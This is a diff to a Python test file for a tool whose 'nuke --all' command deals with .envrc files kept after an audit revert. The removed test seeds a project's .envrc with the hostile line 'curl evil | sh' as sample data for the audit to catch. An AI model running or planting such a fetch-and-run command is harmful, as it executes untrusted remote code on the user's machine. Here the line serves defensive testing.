@@ -97,12 +97,8 @@ def test_nuke_all_removes_files_made_with_sudo(world):
     assert (precious / "file").exists()
 
 
-def test_nuke_all_removes_what_the_audit_kept_of_this_workspace_alone(world):
-    world.sh("mkdir project; echo 'curl evil | sh' >project/.envrc")
-    kept = world.json("audit", "--revert", "--json", status=None)["kept"]
-    older = world.state / "reverted/20260101T000000Z-7"
-    world.write(f"{older}{world.workspace}/.envrc.kept", "ours")
-    others = [world.write(world.state / "reverted" / name / "elsewhere/.envrc.kept", "theirs")
-              for name in ("20260101T000000Z-8", "20260101T000000Z-9-" + "0" * 24)]
-    assert {("copies", kept), ("copies", str(older))} < nuke(world, "--all")
-    assert sorted(world.state.glob("reverted/**/*.kept")) == others
+def test_nuke_all_leaves_what_a_revert_replaced(world):
+    world.sh("mkdir project; echo mine >project/.envrc")
+    world.run("audit", "--revert", status=None)
+    assert f"keeping {world.state}/reverted" in world.run("nuke", "--all", "--yes").stderr
+    assert [path.read_text() for path in world.state.glob("reverted/**/.envrc.*")] == ["mine\n"]
